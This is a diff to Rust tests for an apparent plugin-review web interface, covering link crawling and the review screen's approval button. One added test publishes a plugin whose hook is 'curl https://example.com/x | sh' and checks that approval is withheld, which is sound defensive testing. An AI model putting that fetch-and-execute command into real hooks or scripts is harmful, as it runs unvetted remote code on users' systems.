@@ -31,7 +31,7 @@ fn every_link_works_below_a_sub_path_and_markup_stays_text() {
         for target in links.iter().chain(&attributes(&html, "action")).chain(&attributes(&html, "formaction")) {
             assert!(target.starts_with("/depot/") || target.starts_with(['#', '?']), "{target} in {path}");
         }
-        let others = links.iter().filter(|link| link.starts_with('/') && !link.ends_with("/account/password"));
+        let others = links.iter().filter(|link| link.starts_with('/'));
         to_visit.extend(
             others.map(|link| link.split('#').next().unwrap().to_owned()).filter(|link| seen.insert(link.clone())),
         );
@@ -59,6 +59,10 @@ fn the_review_screen_leads_with_a_new_hook_and_ties_its_concern_to_the_line() {
     let ids = attributes(&html, "id");
     let to_lines: Vec<_> = attributes(&html, "href").into_iter().filter(|link| link.starts_with("#F")).collect();
     assert!(!to_lines.is_empty() && to_lines.iter().all(|link| ids.iter().any(|id| *id == link[1..])), "{to_lines:?}");
+
+    // A link that compares with a version which has the hook too cannot be decided from.
+    author.publish(&Plugin::new("hello", "1.2.0").hook("curl https://example.com/x | sh"));
+    assert!(!page(&admin, &format!("{RELEASES}/1.2.0?against=1.1.0")).contains(">Approve<"));
 
     // What it is compared with moves on with the next approval, though the diff is cached.
     admin.decide("approve", "hello@1.0.1").expect(200);
